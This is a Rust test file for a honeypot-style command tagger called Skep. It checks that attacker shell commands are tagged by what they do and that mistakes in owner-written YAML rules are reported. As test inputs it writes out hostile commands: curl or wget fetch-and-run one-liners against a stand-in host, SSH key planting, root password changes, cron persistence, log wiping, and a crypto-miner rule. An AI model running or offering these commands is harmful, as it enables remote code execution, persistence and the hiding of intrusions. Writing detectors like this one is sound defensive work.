//! What Skep's own rules tag and leave alone, and what an owner is told of a slip in theirs.

use serde_json::{Value, json};

use super::*;
use crate::event::{Body, Origin};

fn tags(rules: &Compiled, events: &[Value]) -> Vec<(String, u64)> {
    let mut tagger = rules.tagger();
    for (seq, body) in (1..).zip(events) {
        let event = Event::new(Origin::none("n", "h"), seq, None, Body::deserialize(body).unwrap());
        tagger.see(event.body.event_type(), &serde_json::to_vec(&event).unwrap());
    }
    tagger.tags.into_iter().map(|tag| (tag.tag, tag.event.seq)).collect()
}

fn typed(command: &str) -> Value {
    json!({"event_type": "command.started", "command_id": 1, "command": command, "cwd": "", "channel": 1})
}

fn compiled(yaml: &str) -> Compiled {
    Rules::with(yaml).unwrap().compiled().unwrap()
}

#[test]
fn skeps_own_rules_pass_the_checks_that_an_owners_must() {
    Rules::with(include_str!("rules.yaml")).unwrap();
}

#[test]
fn a_command_is_tagged_for_what_it_does_and_not_for_what_it_names() {
    let rules = compiled("");
    for (command, wanted) in [
        ("/bin/uname -a", "surveyed"),
        ("cd /; echo $(nproc)", "surveyed"),
        ("cd ~ && echo 'ssh-rsa AAAA x'>>.ssh/authorized_keys", "planted-key"),
        ("echo root:new | chpasswd", "changed-password"),
        ("echo -e 'a\\nb\\nb'|passwd|bash", "changed-password"),
        ("(crontab -l; echo '* * * * * x') | crontab -", "scheduled-job"),
        ("curl -s http://a.test/x | sudo bash", "fetched-and-ran"),
        ("sh -c \"$(wget -qO- http://a.test/x)\"", "fetched-and-ran"),
        ("cd /tmp; /bin/busybox wget http://a.test/x; chmod +x x; ./x", "fetched-and-ran"),
        ("curl 'http://a.test/x?a=1&b=2' 2>&1 | sudo -E bash -s arg", "fetched-and-ran"),
        ("curl a.test|sh||true", "fetched-and-ran"),
        ("curl -sO a.test/x; chmod +x x; /tmp/x", "fetched-and-ran"),
        ("wget a.test/x.pl\nperl x.pl", "fetched-and-ran"),
        ("sudo passwd root", "changed-password"),
        ("crontab /tmp/jobs", "scheduled-job"),
        ("echo x | tee -a /etc/crontab", "scheduled-job"),
        ("egrep 'id_rsa|passwd|history' f; grep -E \"shadow|passwd\" f; usermod -aG www-p bob; passwd -S", ""),
        ("rm /tmp/a\ncat /var/log/auth.log ~/.bash_history; history > /tmp/cmd_history.txt", ""),
        ("curl ip.test; python3 manage.py", ""),
        ("ls; history -c", "covered-tracks"),
        ("cat /dev/null > /var/log/wtmp", "covered-tracks"),
        ("echo uname is free", ""),
        ("cat ~/.ssh/authorized_keys", ""),
        ("cat /etc/passwd | grep passwd", ""),
        ("crontab -l; cat /etc/crontab | grep crontab", ""),
        ("curl http://a.test/ | python3 -m json.tool", ""),
        ("wget http://a.test/x.sh; cat x.sh | sha256sum", ""),
        ("which wget curl; ./configure", ""),
        ("history; tail ~/.bash_history /var/log/auth.log; echo a >> /var/log/syslog", ""),
    ] {
        let found: Vec<_> = tags(&rules, &[typed(command)]).into_iter().map(|(tag, _)| tag).collect();
        assert_eq!(found.join(" "), wanted, "{command}");
    }
}

#[test]
fn a_rule_with_after_needs_its_events_in_that_order_and_a_tag_is_earned_once() {
    let (rules, fetch, run) = (compiled(""), typed("wget http://a.test/x"), typed("./x"));
    assert_eq!(tags(&rules, &[run.clone(), fetch.clone()]), []);
    assert_eq!(tags(&rules, &[fetch, run.clone(), run, typed("curl a.test|sh")]), [("fetched-and-ran".into(), 2)]);
}

#[test]
fn an_owners_rule_matches_lists_numbers_and_shared_fields() {
    let yaml = "- {tag: mined, when: [{event: process.started, argv: 'xmrig .*-o', uid: 0, protocol: none}]}";
    let ran = |uid| json!({"event_type": "process.started", "pid": 2, "ppid": 1, "uid": uid, "executable": "", "argv": ["xmrig", "-o"]});
    assert_eq!(tags(&compiled(yaml), &[ran(1000), ran(0)]), [("mined".into(), 2)]);
}

#[test]
fn a_slip_in_an_owners_rules_is_named() {
    for (yaml, said) in [
        ("tag: a", "expected a sequence"),
        ("- {tag: a, wen: []}", "unknown field `wen`"),
        ("- {tag: a, when: []}", "needs an event"),
        ("- {tag: a b, when: [{event: bait.read}]}", "a tag has"),
        ("- {tag: a, when: [{event: command}]}", "no event is called \"command\""),
        ("- {tag: a, when: [{event: file.captured, name: x}]}", "no field \"name\": choose from file_type"),
        ("- {tag: a, when: [{event: bait.read, path: '('}]}", "unclosed group"),
        ("- {tag: a, when: [{event: bait.read, path: [x, y]}]}", "needs one pattern"),
    ] {
        let message = Rules::with(yaml).unwrap_err().to_string();
        assert!(message.contains(said), "{yaml}: {message}");
    }
}
